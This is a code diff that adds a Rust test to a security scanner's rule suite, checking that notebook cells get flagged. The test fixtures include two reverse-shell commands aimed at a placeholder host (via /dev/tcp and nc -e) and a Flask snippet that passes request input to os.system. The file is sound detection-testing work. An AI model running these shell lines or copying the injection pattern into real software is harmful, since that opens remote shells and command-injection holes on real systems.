@@ -2,7 +2,7 @@
 
 use agentsec_engine::{pack, testing};
 use agentsec_rules::Rules;
-use agentsec_sdk::{Rule, Setup};
+use agentsec_sdk::{File, Plugin, Rule, Setup};
 
 const REFERENCE: &str = "../../docs/rules.md";
 const INTRODUCTION: &str = "\
@@ -37,4 +37,19 @@ fn each_rule_has_one_cwe_and_one_owasp_id() {
 fn the_reference_is_current() {
     let group = |rule: &Rule| rule.id.split('.').next().unwrap_or_default().to_owned();
     testing::check_reference(REFERENCE, INTRODUCTION, rules(), group).unwrap();
+}
+
+#[test]
+fn the_rules_reach_a_notebooks_shell_commands_and_written_files() {
+    let (rules, _) = agentsec_sdk::testing::start::<Rules>(&Setup::default()).unwrap();
+    let injection = "import os\nfrom flask import request\nos.system(request.args['a'])";
+    for (cell, expected) in [
+        ("%%bash\nsh -i >& /dev/tcp/host.example/9", "malicious.shell-reverse-shell"),
+        ("!nc -e sh host.example 9", "malicious.shell-reverse-shell"),
+        (&format!("%%writefile app.py\n{injection}"), "python.command-injection"),
+    ] {
+        let text = serde_json::json!({ "cells": [{ "cell_type": "code", "source": cell }] }).to_string();
+        let findings = rules.scan_file(&File::new("a.ipynb", &text)).unwrap().findings;
+        assert_eq!(findings.iter().map(|finding| &finding.rule_id).collect::<Vec<_>>(), [expected], "{cell}");
+    }
 }
